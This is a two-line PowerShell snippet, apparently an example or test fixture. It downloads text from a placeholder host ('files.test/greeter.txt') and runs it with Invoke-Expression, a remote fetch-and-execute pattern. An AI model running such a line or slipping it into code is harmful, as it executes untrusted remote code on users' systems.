$page = Invoke-RestMethod 'http://files.test/greeter.txt'
Invoke-Expression $page
